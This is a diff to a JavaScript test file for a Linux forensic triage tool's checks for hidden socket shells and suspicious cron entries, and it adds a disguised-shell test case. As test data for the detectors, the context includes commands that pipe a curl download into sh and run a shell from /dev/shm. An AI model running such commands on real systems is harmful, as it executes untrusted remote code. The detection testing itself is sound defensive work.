@@ -6,7 +6,7 @@ import { emptyTables } from "../../../runtime/forensics/triage/checks/rows";
 import { containerIdIn } from "../../../runtime/kernel/namespaces";
 
 const day = (number, seconds = 0) => new Date(Date.UTC(2024, 0, number, 0, 0, seconds)).toISOString();
-const host = [{ boot_time: day(2), capture_time: day(30) }];
+const host = [{ boot_time: day(2), capture_time: day(30), packages_changed: day(29) }];
 const find = (name, tables) =>
   CHECKS.find((check) => check.name === name).find({ ...emptyTables("linux"), host, ...tables });
 const rated = (name, tables) =>
@@ -138,6 +138,25 @@ test.each([
   expect(rated("service_shells", tables)).toBe(severity);
 });
 
+test("a shell under another name is found on a socket, and an inetd script's helper is excused", () => {
+  const netscan = [9, 10].map((pid) => ({ ...connection, pid }));
+  const cmdline = [
+    { pid: 9, name: "sync", command_line: "sync -i" },
+    { pid: 10, name: "sshd", command_line: "sshd -i" },
+  ];
+  expect(find("socket_shells", { netscan, cmdline })).toMatchObject([{ pid: 9, severity: "high" }]);
+  const pslist = [
+    { pid: 8, name: "inetd" },
+    { pid: 9, ppid: 8 },
+    { pid: 10, ppid: 9 },
+  ];
+  const scripts = [
+    { pid: 9, ...installed },
+    { pid: 10, runs: "command" },
+  ];
+  expect(rated("socket_shells", { netscan, pslist, scripts })).toBe("low,low");
+});
+
 test("an acquisition tool and its script may run from /tmp, and a listener there may not", () => {
   const tables = {
     pslist: [{ pid: 8 }, { pid: 9, ppid: 8 }],
@@ -157,6 +176,7 @@ test.each([
   ["high", { command: "cd / && nohup /bin/sh /dev/shm/a" }],
   ["medium", { command: "curl -s http://example.test/a | sh" }],
   ["medium", { command: "true", change_time: day(29) }],
+  ["medium", { command: "true", change_time: day(29, 1), from_package: true }],
   ["low", { command: "true", change_time: day(3) }],
   ["low", { command: "true", change_time: day(29), from_package: true }],
 ])("a cron entry is %p: %j", (severity, row) => {
